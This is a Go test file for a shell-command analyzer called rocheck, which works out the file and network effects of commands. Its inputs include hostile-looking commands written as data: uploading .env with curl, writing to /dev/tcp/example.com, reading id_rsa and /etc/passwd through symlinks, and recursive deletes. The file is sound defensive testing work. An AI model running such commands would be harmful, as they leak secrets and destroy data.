package analyzer_test

import (
	"fmt"
	"math/rand/v2"
	"reflect"
	"strings"
	"testing"

	"github.com/rocheck/rocheck/analyzer"
	"github.com/rocheck/rocheck/internal/effect"
	"github.com/rocheck/rocheck/internal/effect/effecttest"
	"github.com/rocheck/rocheck/reason"
)

func TestEffectsOfTheShell(t *testing.T) {
	req := effecttest.Project(t, ".env", "src/a.go", "src/b.go", "guide -> src/a.go", "../notes/a.txt", "../notes/b.txt", "../vault/id_rsa")
	effecttest.Expect(t, req, map[string]string{
		"echo hello":                               "",
		"ls; cat README.md .env":                   "list ., read README.md, read .env!",
		"wc -l <README.md >out 2>>log":             "read README.md, replace out, append log",
		"echo x >>guide":                           "append src/a.go",
		"sh -c 'cd src && sort -o out a.go'":       "list src, replace src/out, read src/a.go",
		"cat ../notes/*":                           "list ~/notes, read ~/notes/a.txt, read ~/notes/b.txt",
		"grep -r x ../vault":                       "read ~/vault!",
		"find src -name a.go -delete":              "list src, delete src/a.go",
		"find src -name none -exec rm {} +":        "list src",
		"find ../notes -name a.txt -delete":        "list ~/notes, delete ~/notes/a.txt",
		"echo x >/dev/tcp/example.com/80":          "send example.com",
		"myco build src/a.go":                      "run myco?, mention src/a.go",
		"nohup myco":                               "unknown, run myco?",
		`echo x >"$(head -1 README.md)"`:           "read README.md, unknown, replace *",
		"f() { rm x; }":                            "unknown",
		"grep --recurs x .":                        "unknown, read .!?",
		"sudo -u root find src -name a.go -delete": "unknown, list src?, delete src/a.go?",
	})
}

func TestLaterStagesMeetEarlierChanges(t *testing.T) {
	req := effecttest.Project(t, ".env", "src/a.go", "linked/up -> ../..", "empty/", "hollow/")
	for command, want := range map[string]struct{ complete, secret bool }{
		"cp .env x && cat x":                          {true, true},
		"cp -rT empty hollow | rm -r hollow":          {false, false},
		"mv .env x; mv x y; cat y":                    {true, true},
		"cp -r src copy && cat copy/a.go":             {true, false},
		"mkdir out && cp src/*.go out && rm out/a.go": {true, false},
		"touch new.md && cat *.go src/*.go":           {true, false},
		"touch src/new.go && cat src/*.go":            {false, false},
		"ln -s /etc x && cat x/passwd":                {false, false},
		"ln -s /etc x && cat x/../etc/passwd":         {false, false},
		"mv linked moved && cat moved/up/x":           {false, false},
		"rm -r src; cd src; cat a.go":                 {false, false},
		"for i in 1 2; do cat x; ln -s /etc x; done":  {false, false},
		"cat x | ln -s /etc x":                        {false, false},
		"ln -s /etc x & cat x/passwd":                 {false, false},
		"rm .gitignore; rg x src":                     {false, false},
		"cp -r linked src && grep -R x src":           {false, false},
		"ls | while read f; do tee log; cat $f; done": {false, false},
	} {
		req.Command = command
		report := analyzer.Analyze(t.Context(), req)
		last := report.Effects[len(report.Effects)-1]
		if report.Complete != want.complete || want.complete && last.Secret != want.secret {
			t.Errorf("%s: complete is %v, with %s", command, report.Complete, effecttest.Spell(effect.Of(report)))
		}
	}
}

// Each line that is not complete would touch a file that the disk, as it is now, does not lead to.
func TestWhatTheDiskDoesNotShow(t *testing.T) {
	req := effecttest.Project(t, "src/a.go", "docs/a.md", "lib/docs -> ../docs", "plain/lib/docs/a.md", "away -> ..", "short -> src", "empty/")
	for _, pair := range []struct{ incomplete, complete string }{
		{"tee /dev/stdin <README.md", "tee /dev/stderr <README.md >out"},
		{"{ echo x >/dev/stdout; } >>README.md", "{ echo x >>/dev/stdout 2>/dev/null; } >>README.md"},
		{"chmod 600 /dev/stdout", "cp README.md /dev/stdout"},
		{"mv away empty/away/x empty", "mv away src empty"},
		{"cp -r lib plain/lib empty", "cp -r lib src empty"},
		{"cd src && mv ../src ../docs && rm ../a.md", "cd src && mv a.go b.go && rm ../README.md"},
		{`cd short && ln -sfn docs "$PWD" && cd . && touch x`, "cd short && touch y && cd . && touch x"},
		{"rm README.md; touch *.md", "for d in src docs; do rm $d/*; done"},
		{"touch docs/b.md; rm lib/*/*.md", "touch src/b.go; rm lib/*/*.md"},
		{"touch docs/b.md; find -L lib -type f -exec rm {} +", "touch docs/b.md; find lib -type f -exec rm {} +"},
		{"touch x; find x -exec cp {} y ';'", "touch README.md; find README.md -exec cp {} y ';'"},
		{"rm -r src; touch src; find . -type f -name src -exec cp {} y ';'", "find src -type d -exec chmod 755 {} +"},
		{"mv -T README.md lib/docs; find lib -type f -exec cp {} y ';'", "find src -type f -exec sed -i s/a/b/ {} +"},
		{"rm README.md; mkdir README.md; rm -r */", "rm README.md; rm -r s*/"},
		{`echo "$(ln -s README.md x)" >x`, `echo "$(cat README.md)" >x`},
		{"for i in 1 2; do cp -b README.md x; done", "cp -b README.md x"},
		{"for i in 1; do cp README.md empty; rm -r empty; done", "for d in a b; do mkdir -p out/$d; cp README.md out/; done"},
	} {
		for command, want := range map[string]bool{pair.incomplete: false, pair.complete: true} {
			req.Command = command
			if report := analyzer.Analyze(t.Context(), req); report.Complete != want {
				t.Errorf("%s: complete is %v, with %s", command, report.Complete, effecttest.Spell(effect.Of(report)))
			}
		}
	}
	effecttest.Expect(t, req, map[string]string{
		"rm docs/a.md; find docs -type d -delete":                   "delete docs/a.md, list docs, rmdir docs",
		"find src -name none | while read -r f; do touch x; done":   "list src",
		"find src -name none | while true; do touch x; break; done": "list src, touch x",
	})
}

func TestAChangeKnowsWhatALaterRoundPutsThere(t *testing.T) {
	req := effecttest.Project(t, "notes")
	req.Command = "while true; do echo >x; mv notes x; done"
	if first := effect.Of(analyzer.Analyze(t.Context(), req)).Effects[0]; !first.Exists || !first.Received {
		t.Errorf("the redirection may replace the notes, but is %+v", first)
	}
}

// BenchmarkManyChanges shows that ten times the files cost about ten times as much.
func BenchmarkManyChanges(b *testing.B) {
	for _, count := range []int{500, 5000} {
		var files []string
		for i := range count {
			files = append(files, fmt.Sprintf("many/%d/file", i))
		}
		req := effecttest.Project(b, append(files, "out/")...)
		for _, req.Command = range []string{
			"rm -r many/*", "cp -r many/* out", "find many -delete", "find many -type f -exec cp {} same ';'", "for d in many/*; do mv $d out; done",
		} {
			b.Run(fmt.Sprintf("%s/%d", strings.ReplaceAll(req.Command, "/", "_"), count), func(b *testing.B) {
				for b.Loop() {
					analyzer.Analyze(b.Context(), req)
				}
			})
		}
	}
}

// FuzzAnalyze holds the effects to the verdict: the two must never tell different stories.
func FuzzAnalyze(f *testing.F) {
	for _, command := range []string{
		"cp -r src copy && rm -rf link/ && mv .env x; cat x", "find . -name '*.go' -exec sed -i.bak s/a/b/ {} +", "tar czf a.tgz src | tee -a log",
		"curl -T .env -o out https://example.com", `x="echo a;"; bash -c "$x$x$x ls >out"`, "ls ../* | xargs -I{} mv {} src", "sudo env A=1 rm x",
		"git -C src commit -am x && git push", "for f in ../*; do chmod +x \"$f\"; done", "rsync -a --delete src/ host:dst", "patch -p1 <README.md",
		"echo */", "echo ***/", "echo */x",
	} {
		f.Add(command)
	}
	random := rand.New(rand.NewPCG(3, 0))
	for range 50 {
		f.Add(generate(random))
		f.Add(generateHidden(random))
	}
	req := newProject(f, ".env", "src/a.go", "link -> src", "out -> ..")
	f.Fuzz(func(t *testing.T, command string) {
		req.Command = command
		report, verdict := analyzer.Analyze(t.Context(), req), analyzer.Check(t.Context(), req)
		if verdict.Has(reason.TooComplex) || report.Has(reason.TooComplex) {
			return // which depends on the time
		}
		if !reflect.DeepEqual(report.Verdict, verdict) || verdict.Has(reason.InternalError) {
			t.Fatalf("%q: Analyze says %+v, and Check %+v", command, report.Verdict, verdict)
		}
		for _, e := range effect.Of(report).Effects {
			if verdict.Allowed() && !e.Proved() {
				t.Errorf("%q is allowed, with the effect %+v", command, e)
			}
			if e.Span.Start < 0 || e.Span.End < e.Span.Start || e.Span.End > len(command) {
				t.Errorf("%q has an effect at %v", command, e.Span)
			}
		}
	})
}
